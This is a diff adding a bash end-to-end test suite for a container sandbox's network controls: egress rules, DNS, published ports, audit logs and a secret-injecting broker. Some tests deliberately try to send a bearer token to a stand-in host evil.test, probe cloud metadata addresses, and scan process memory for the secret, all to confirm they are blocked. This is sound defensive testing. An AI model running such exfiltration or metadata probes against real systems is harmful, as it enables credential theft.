@@ -1,0 +1,242 @@
+#!/bin/bash
+# Egress rules, DNS, name checks, inbound traffic and secrets, against mock servers on both links.
+# shellcheck disable=SC2016
+# shellcheck source=tests/e2e/lib.sh
+. "$(dirname "$0")/lib.sh"
+# shellcheck source=tests/e2e/network/world.sh
+. "$(dirname "$0")/network/world.sh"
+needs_root
+need python3 curl iproute2 openssl jq
+isolate "$@"
+world_start
+link=host
+
+readonly secret=s3cr3t-0f-the-t3st
+echo "$secret" >"$world/token"
+
+each_nothing_leaves_without_a_rule() {
+	eq "$(probe '' 'connect 192.0.2.1 80' 'connect 2001:db8::1 80' 'connect ::ffff:192.0.2.1 80' \
+		'fastopen 192.0.2.1 80' 'udp 192.0.2.1 7 '{sendto,sendmsg,connect} 'ping 192.0.2.1' \
+		'lookup good.test' 'query good.test 16 tcp' 'lookup host.internal')" \
+		'EACCES EACCES EACCES EACCES EACCES EACCES EACCES EACCES NXDOMAIN 3/0 NXDOMAIN'
+	eq "$(seen)" ''
+}
+
+each_rule_form() {
+	local rule allowed wanted refused error actions
+	while IFS='|' read -r rule allowed wanted refused error; do
+		IFS=, read -ra actions <<<"$refused"
+		forget
+		eq "$rule: $(probe "--allow $rule" "${actions[@]}")" "$rule: $error"
+		eq "$rule: $(seen | grep -v '^dns' || true)" "$rule: "
+		IFS=, read -ra actions <<<"$allowed"
+		eq "$rule: $(probe "--allow $rule" "${actions[@]}")" "$rule: $wanted"
+	done <<-'END'
+		good.test|get good.test 80,connect good.test 443|hello ok|connect 192.0.2.1 80,connect good.test 8080,lookup evil.test|EACCES EACCES NXDOMAIN
+		*.a.test:8080|get x.y.a.test 8080|hello|connect x.a.test 80,lookup a.test|EACCES NXDOMAIN
+		inward.test:7@10.9.0.0/16|talk inward.test 7|ping|connect 10.9.0.1 7,connect inward.test 80|EACCES EACCES
+		192.0.2.0/24|talk 192.0.2.2 7,connect 192.0.2.1 1|ping ECONNREFUSED|connect 192.0.2.10 7,udp 192.0.2.1 7|EACCES EACCES
+		[2001:db8::1]:7|talk 2001:db8::1 7|ping|connect 2001:db8::1 80|EACCES
+		udp://192.0.2.1:7|udp 192.0.2.1 7,udp 192.0.2.1 7 connect|ping ping|connect 192.0.2.1 7,udp 192.0.2.1 8|EACCES EACCES
+		icmp://10.9.0.1|ping 10.9.0.1|pong|ping 192.0.2.1,connect 10.9.0.1 7|EACCES EACCES
+		public|get six.test 8080,talk 192.0.2.1 7|hello ping|connect 10.9.0.1 7,connect 192.0.2.10 7,lookup inward.test,lookup own.test|EACCES EACCES NODATA NODATA
+	END
+}
+
+each_dns() {
+	eq "$(probe '--allow *.test' 'lookup '{alias,mixed,many,absent,noisy}.test \
+		'lookup rotate.test'{,} 'connect 192.0.2.'{2,3}' 80' 'get alias.test 80')" \
+		'192.0.2.1 192.0.2.1 100-addresses NXDOMAIN 192.0.2.1 192.0.2.2 192.0.2.3 ok ok hello'
+	forget
+	eq "$(probe '--allow good.test --dns [2001:db8::1]:53' 'query GooD.test 1 '{udp,tcp} \
+		'query good.test 16 udp '{192.0.2.99,127.0.0.1} 'query good.test 255 udp' \
+		'query leak.good.test 1 '{udp,tcp})" '0/1 0/1 0/1 0/1 0/0 3/0 3/0'
+	eq "$(seen | sort -u | paste -sd,)" 'dns udp good.test 1 0,dns udp good.test 16 0'
+}
+
+test_a_search_list_is_followed_and_its_misses_stay_inside() {
+	forget
+	eq "$(sandbox --allow good.test -- env LOCALDOMAIN='corp.example test' getent ahostsv4 good |
+		awk 'NR == 1 { print $1, $3 }')" '192.0.2.1 good.test'
+	lacks "$(seen)" corp
+}
+
+each_sent_name_is_checked() {
+	eq "$(probe '--allow good.test --allow good.test:7 --allow good.test:25 --allow good.test:9' \
+		'get good.test 80 '{evil.test,'good.test evil.test','good.test GOOD.test:80'} \
+		'hello good.test '{'443 good','9 evil'}.test\ {100000,7} 'talk good.test '{7,25})" \
+		'EACCES EACCES hello answered answered EACCES EACCES ping 220ping'
+	lacks "$(seen)" evil
+	lacks "$(seen | grep -vx 'counted 0')" counted
+}
+
+each_stream_ends_as_it_should() {
+	eq "$(probe '--allow 192.0.2.1 --allow udp://192.0.2.1' 'bulk 192.0.2.1 20000000' \
+		'crowd 192.0.2.1 200' 'reset 192.0.2.1' 'udp 192.0.2.1 8 connect' 'leave 192.0.2.1 3000000')" \
+		'intact 200 last words,ECONNRESET ECONNREFUSED ok'
+	retry 5 grep -qx 'counted 3000000' "$world/seen"
+}
+
+each_record_is_in_the_log() {
+	probe "--allow good.test:7 --audit $PWD/log --audit-level effects" 'talk good.test 7' \
+		'lookup evil.test' 'connect 10.9.0.1 80'
+	eq "$(jq -r 'select(.type == "flow") | "\(.name) \(.address) \(.sent) \(.received) \(.verdict)"' log |
+		sort | paste -sd,)" 'good.test 192.0.2.1 4 4 allow,null 10.9.0.1 0 0 deny'
+	eq "$(jq -r 'select(.query == "A") | "\(.name) \(.addresses) \(.verdict)"' log | sort -u | paste -sd,)" \
+		'evil.test [] deny,good.test ["192.0.2.1"] allow'
+	eq "$(jq -r 'select(.syscall == "connect" and .verdict == "deny") | .errno' log)" EACCES
+}
+
+# answers NAMESPACE ACTION: whether the guest's echo is heard from there.
+answers() {
+	[ "$(ip netns exec "$1" /usr/bin/python3 -S "$world/share/probe.py" 'timeout 1' "$2")" = '- ping' ]
+}
+
+test_a_container_is_reached_from_outside_and_from_its_own_loopback() {
+	for link in relay packet; do
+		probe '' 'serve 0.0.0.0 7 2' 'serve_udp 7' 'serve ::1 7 1' >served &
+		retry 20 answers world 'talk 192.0.2.20 7'
+		answers box 'talk 127.0.0.1 7'
+		retry 20 answers world 'udp 192.0.2.20 7'
+		retry 20 answers box 'talk ::1 7'
+		wait $!
+		eq "$(cat served)" 'served served served'
+	done
+}
+
+test_a_namespace_with_only_a_loopback_has_no_way_out() {
+	ip netns add bare
+	forget
+	lacks "$(link=auto namespace=bare probe '--allow public --allow host.internal:80' \
+		'connect '{192.0.2.1,good.test,host.internal}' 80')" ok
+	eq "$(seen)" ''
+}
+
+test_only_a_published_port_is_open_on_the_host() {
+	ip netns attach host $$
+	probe '--publish 7007:7 --publish 192.0.2.10:7008:8' 'serve 127.0.0.1 7 1' 'serve 0.0.0.0 8 1' >served &
+	retry 20 answers host 'talk 127.0.0.1 7007'
+	eq "$(ss -Hltn | awk '{ print $4 }' | sort | paste -sd' ')" '127.0.0.1:7007 192.0.2.10:7008'
+	has "$(oci-run --publish 7007:7 -- true 2>&1)" 'publish 127.0.0.1:7007: Address already in use'
+	retry 20 answers world 'talk 192.0.2.10 7008'
+	wait $!
+	eq "$(cat served)" 'served served'
+}
+
+each_host_internal_is_one_port_of_the_hosts_loopback() {
+	/usr/bin/python3 -S "$world/share/probe.py" 'serve 127.0.0.1 7100 1' &
+	retry 20 eval '[ -n "$(ss -Hltn sport = :7100)" ]'
+	eq "$(probe '--allow host.internal:7100' 'connect 127.0.0.1 7100' 'connect host.internal 7101' \
+		'talk host.internal 7100')" 'ECONNREFUSED EACCES ping'
+}
+
+test_the_summary_gives_the_flags_that_would_have_worked() {
+	local actions=('get good.test 80' 'talk 10.9.0.1 7' 'udp 192.0.2.1 7' 'get inward.test 80') flags
+	probe '--allow inward.test' "${actions[@]}" 2>summary
+	flags=$(grep -o -- '--allow .*' summary | paste -sd' ')
+	eq "$flags" '--allow good.test --allow 10.9.0.1:7 --allow udp://192.0.2.1:7 --allow inward.test@10.9.0.1'
+	eq "$(probe "$flags" "${actions[@]}" 2>&1)" 'hello ping ping hello'
+}
+
+test_a_refused_run_succeeds_under_the_learned_policy() {
+	local job='for url in good.test other.test:8080 10.9.0.1:8080; do curl -s $url; done'
+	eq "$(sandbox --audit "$PWD/log" -- sh -c "$job")" ''
+	picket policy learn log >policy.json
+	eq "$(jq -c '.allow | sort' policy.json)" '["10.9.0.1:8080","good.test","other.test:8080"]'
+	eq "$(sandbox --policy "$PWD/policy.json" -- sh -c "$job" | paste -sd' ')" 'hello hello hello'
+}
+
+test_policy_check_gives_the_verdict_and_sends_nothing() {
+	local rules=(--allow '*.a.test' --allow 169.254.0.0/16 --allow public:22) destination
+	forget
+	has "$(picket "${rules[@]}" policy check X.a.test.:443)" 'rule *.a.test'
+	for destination in a.test:443 x.a.test:443@10.0.0.1 udp://x.a.test:443 192.0.2.10:22 0x7f.1:22 \
+		169.254.169.254:80 '[::ffff:169.254.169.254]:80' metadata.google.internal:22; do
+		eq "$(status picket "${rules[@]}" policy check "$destination" 2>said)" 1
+		has "$(cat said)" "deny $destination"
+	done
+	has "$(picket --allow 'a.test:http' policy check a.test:80 2>&1)" 'column 8'
+	eq "$(seen)" ''
+}
+
+# with_secret SCRIPT: runs it with $TOKEN for good.test, and `ask ARGUMENTS...` to send that.
+with_secret() {
+	SSL_CERT_FILE=${store:-$world/ca.pem} sandbox --allow '*.test' --secret "TOKEN=$world/token@good.test" \
+		"${@:2}" -- bash -c 'ask() { curl -sS -H "Authorization: Bearer $TOKEN" "$@"; }; '"$1"
+}
+
+each_secret_reaches_its_host_and_is_masked_on_the_way_back() {
+	local stars=${secret//?/*}
+	eq "$(with_secret 'ask -w "|" https://good.test/{echo,echo-chunks}
+		ask -I https://good.test/probe.py >/dev/null; ask -D- https://good.test/echo | grep X-Echo | tr -d "\r"
+		python3 -S /mnt/probe.py "upgrade good.test"' | paste -sd'|')" \
+		"Bearer $stars|Bearer $stars|X-Echo: Bearer $stars|raw,$stars"
+	has "$(seen)" "http good.test /echo-chunks Bearer $secret"
+}
+
+test_a_secret_in_basic_credentials_is_swapped_and_masked() {
+	local encoded
+	encoded=$(printf me:%s "$secret" | base64)
+	forget
+	lacks "$(with_secret 'curl -sS -u "me:$TOKEN" https://good.test/echo')" "${encoded:8:8}"
+	has "$(seen)" "/echo Basic $encoded"
+}
+
+test_a_secret_goes_nowhere_else() {
+	forget
+	has "$(with_secret 'ask --cacert /mnt/ca.pem https://evil.test/; ask http://good.test/
+		ask -H "Host: evil.test" https://good.test/')" 'names another host'
+	has "$(seen)" 'http evil.test / Bearer picket-'
+	has "$(store=/etc/ssl/certs/ca-certificates.crt with_secret 'ask https://good.test/' 2>&1)" 'bad certificate'
+	lacks "$(seen)" "$secret"
+	has "$(with_secret 'ask https://good.test/echo-gzip')" 'compressed'
+}
+
+test_bodies_stream_through_the_broker() {
+	head -c 5000000 /dev/urandom >"$world/share/body"
+	local sum
+	sum=$(sha256sum <"$world/share/body" | cut -c1-64)
+	eq "$(with_secret 'ask --data-binary @/mnt/body https://good.test/
+		ask --data-binary @/mnt/body -H "Transfer-Encoding: chunked" https://good.test/
+		ask https://good.test/zeros/5000000 | wc -c; ask -Nm1 https://good.test/forever 2>/dev/null' |
+		paste -sd' ')" "$sum${sum}5000000 first"
+}
+
+# holds_secret PID: whether any of the process's readable memory has it.
+holds_secret() {
+	/usr/bin/python3 - "$1" "$world/token" <<-'END'
+		import sys
+		secret, memory = open(sys.argv[2], "rb").read().strip(), open(f"/proc/{sys.argv[1]}/mem", "rb", 0)
+		for line in open(f"/proc/{sys.argv[1]}/maps"):
+		    start, end = (int(bound, 16) for bound in line.split()[0].split("-"))
+		    try:
+		        if end - start < 1 << 28 and memory.seek(start) and secret in memory.read(end - start):
+		            sys.exit(0)
+		    except (OSError, ValueError):
+		        pass
+		sys.exit(1)
+	END
+}
+
+test_only_the_broker_ever_holds_the_secret() {
+	local pid holders=()
+	with_secret 'ask https://good.test/echo; env; cat /dev/*.pem; echo done; sleep 60' \
+		--audit "$PWD/log" --name holder >output &
+	retry 20 grep -qx 'done' output
+	# Every process here is this test's; only its shells and the mock may know the secret.
+	for pid in /proc/[0-9]*; do
+		[[ $(readlink "$pid/exe") =~ /(bash|python3[.0-9]*)$ ]] ||
+			! holds_secret "${pid#/proc/}" 2>/dev/null || holders+=("$(cat "$pid/comm")")
+	done
+	eq "${holders[*]}" picket-broker
+	eq "$(grep -rlsF -D skip "$secret" output log /run/picket || true)" ''
+	picket kill holder KILL
+}
+
+test_a_missing_secret_stops_the_start() {
+	eq "$(status oci-run --secret TOKEN=absent@good.test -- true 2>said)" 125
+	has "$(cat said)" 'secret TOKEN: absent: No such file'
+}
+
+on_each_link
+run_tests "$@"
